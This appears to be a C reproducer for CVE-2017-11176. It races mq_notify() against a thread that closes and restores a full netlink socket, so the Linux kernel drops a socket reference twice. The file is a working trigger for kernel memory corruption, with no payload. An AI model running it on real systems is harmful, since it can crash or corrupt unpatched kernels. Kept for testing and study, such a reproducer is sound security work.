// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2017-11176. mq_notify() sleeps until a full netlink socket has room, then looks the
// descriptor up again. If another thread has closed it by then, mq_notify() drops its reference
// to the socket twice, and the last close() finds the count too low.
#include <err.h>
#include <errno.h>
#include <fcntl.h>
#include <mqueue.h>
#include <pthread.h>
#include <signal.h>
#include <sys/socket.h>
#include <sys/syscall.h>
#include <unistd.h>
#include <linux/netlink.h>

#define QUEUE "/mq-notify-close"
#define COOKIE_BYTES 32

static char message[4096]; // more than the smallest receive buffer
static int queue, sock, spare;

static void *request_notice(void *unused)
{
	char cookie[COOKIE_BYTES] = { 0 };
	struct sigevent notice = {
		.sigev_notify = SIGEV_THREAD,
		.sigev_signo = sock,
		.sigev_value.sival_ptr = cookie,
	};

	syscall(SYS_mq_notify, queue, &notice);
	return NULL;
}

// A descriptor that stayed closed would fail whenever mq_notify() ran first. Closed and put back,
// it does harm only if this thread is preempted.
static void *drain_and_close(void *unused)
{
	recv(sock, message, sizeof(message), 0);
	close(sock);
	dup2(spare, sock);
	return NULL;
}

static int open_full_socket(void)
{
	struct sockaddr_nl self = { .nl_family = AF_NETLINK };
	socklen_t size = sizeof(self);
	int fd = socket(AF_NETLINK, SOCK_DGRAM, NETLINK_USERSOCK), smallest = 0;

	if (fd < 0)
		err(2, "socket");
	if (setsockopt(fd, SOL_SOCKET, SO_RCVBUF, &smallest, sizeof(smallest)))
		err(2, "SO_RCVBUF");
	if (bind(fd, (struct sockaddr *)&self, size) ||
	    getsockname(fd, (struct sockaddr *)&self, &size))
		err(2, "bind");
	if (sendto(fd, message, sizeof(message), 0, (struct sockaddr *)&self, size) < 0)
		err(2, "sendto");
	return fd;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	queue = mq_open(QUEUE, O_RDONLY | O_CREAT, 0600, NULL);
	if (queue < 0 || mq_unlink(QUEUE))
		err(2, "mq_open");
	sock = open_full_socket();
	spare = dup(sock);
	if (spare < 0)
		err(2, "dup");

	pthread_t first = start(request_notice, NULL);
	pthread_t second = start(drain_and_close, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	close(queue);
	close(sock);
	close(spare);
	return 0;
}
